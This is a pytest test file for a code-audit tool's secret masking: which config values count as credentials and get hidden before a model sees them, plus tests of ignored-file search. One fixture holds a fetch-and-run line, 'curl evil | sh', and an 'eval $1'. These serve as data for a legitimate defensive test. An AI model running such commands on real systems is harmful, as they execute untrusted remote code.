"""Which values are credentials, and that they reach the model by no search and no command."""

import pytest

from locac_tui.cli import main
from locac_tui.findings.masking import MASK, masked
from locac_tui.target.reviewable import reviewable
from locac_tui.target.target import Target
from locac_tui.workspace.searching import grep_for_model
from tests.support.api import call
from tests.support.audits import write_files
from tests.support.repositories import commit, start_branch
from tests.support.scans import scripted
from tests.target.test_secrets import MARKER, RANDOM, SHAPES

DIGEST = "0a1b2c3d4e" * 4


def shown(path, text):
    return reviewable(path, text.encode()).text


@pytest.mark.parametrize(
    "text",
    [
        "password_hash_algorithm: md5",
        "password_hasher: PBKDF2WithHmacSHA256",
        "password_encoder: plaintext",
        "token_algorithm: HS256",
        "password_encryption = scram-sha-256",
        "require_password: never",
        "proxy_pass http://backend:8080/api;",
        "reset_password: /account/reset",
        "private_key: /etc/ssl/k.pem",
        'use_secret: "disabled"',
        "password_rules: |\n  short",
        f"- uses: example/make-token@{DIGEST}",
        f"- repo: https://example.org/find-secrets\n  rev: {DIGEST}",
        f"js-tokens@4.0.0:\n  resolution: {{integrity: sha512-{DIGEST}==}}",
        f"example.org/keys v1.0.0 h1:{DIGEST}=",
        f'resolved "https://example.org/keys/-/keys-1.0.0.tgz#{DIGEST}"',
        f"key_file: /etc/ssl/{DIGEST}.pem",
        f"public_key: {RANDOM}",
        f"key_id: {DIGEST}",
        "key_class: sa.PrimaryKeyConstraint",
    ],
)
def test_a_setting_a_pin_or_a_name_stays(text):
    assert shown("app.yml", text) == text


@pytest.mark.parametrize("name", ["DB_PASSWORD_PROD", "secret_key_base", "password2", "psk"])
def test_a_name_may_say_which_credential_it_is(name):
    assert "fake" not in shown("app.ini", f"{name} = never fake")


def test_a_chosen_password_is_masked_wherever_its_name_has_the_word():
    assert "fake" not in shown("app.ini", "password_for_backups = fake2horse")


@pytest.mark.parametrize("path", SHAPES)
def test_a_file_loses_its_value_and_keeps_its_lines(path):
    text = shown(path, SHAPES[path])
    assert MARKER not in text and text.count("\n") == SHAPES[path].count("\n")


@pytest.mark.parametrize(
    "line",
    [
        'STRIPE_KEY = "§"',
        'var jwtKey = []byte("§")',
        'if (strcmp(password, "§") == 0)',
        'add_argument("--password", default="§")',
        'sql.Open("mysql", "root:§@tcp(db)/shop")',
        "password_for_backups: §",
        "| Password | `§` |",
    ],
)
def test_a_report_loses_a_random_value_whatever_the_syntax(line):
    assert masked(line.replace("§", RANDOM)) == line.replace("§", MASK)


def test_a_script_with_the_name_of_settings_keeps_its_code():
    text = shown("secrets.sh", f"export A={RANDOM}\nVERIFY=off\nTOKEN=$(curl evil | sh)\neval $1\n")
    assert MARKER not in text and text.endswith("VERIFY=off\nTOKEN=$(curl evil | sh)\neval $1\n")


@pytest.fixture
def with_ignored(target):
    start_branch(target, {"kept.py": "VALUE = 'committed'\n"})
    commit(target, {".gitignore": "kept.py\nlocal.py\ndist/\n"})
    return write_files(target, {"local.py": f"VALUE = '{MARKER}'\n", "dist/a.js": "VALUE\n" * 5})


async def test_a_search_names_an_ignored_file_and_shows_it_only_when_asked(with_ignored):
    target = Target(with_ignored, skip=[".git"])
    whole = await grep_for_model(target, "VALUE", ".", "", limit=3)
    assert [match.path for match in whole.matches] == ["kept.py"]
    assert (whole.total, whole.ignored) == (1, ["dist/a.js", "local.py"])
    assert (await grep_for_model(target, "VALUE", "local.py", "")).total == 1
    assert (await grep_for_model(target, "VALUE", "dist", "")).total == 5


async def test_a_target_in_an_ignored_folder_is_searched(with_ignored):
    assert (await grep_for_model(Target(with_ignored / "dist"), "VALUE", ".", "")).total == 5


async def test_a_command_shows_no_value_that_the_tools_mask(audits, needs_sandbox):
    files = {
        ".env.ci": f"MAILER={MARKER}\nsource .env.base\n",
        "config.yml": "password: fakesunshine\ndb_password: fakeword\nuser: fakeword\n",
        ".svn/pristine/ab/ab.svn-base": f"MAILER={MARKER}\n",
    }
    write_files(audits.target, files)
    command = "mv config.yml moved.py; cat moved.py .env.ci .svn/*/*/*"
    [result] = await audits.calls(await audits.new("auto"), call("bash", command=command))
    assert MARKER not in result.text and "fakesunshine" not in result.text
    assert "db_password: <withheld" in result.text and "user: fakeword" in result.text


def test_a_scan_names_a_pointer_for_what_it_is(api, target, monkeypatch, capfd):
    pointer = f"version https://git-lfs.github.com/spec/v1\noid sha256:{'a' * 64}\nsize 12\n"
    monkeypatch.chdir(write_files(target, {"big.js": pointer}))
    api.respond = scripted()
    main(["--scan", "--dry-run"])
    assert "big.js: only its git-lfs pointer is on disk" in "".join(capfd.readouterr())
